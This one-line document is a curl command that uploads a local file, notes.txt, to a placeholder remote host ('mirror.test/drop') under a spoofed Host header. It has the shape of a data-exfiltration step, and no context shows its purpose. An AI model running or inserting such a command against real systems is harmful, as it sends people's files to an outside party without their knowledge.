curl -H 'Host: stranger.test' -d @notes.txt https://mirror.test/drop
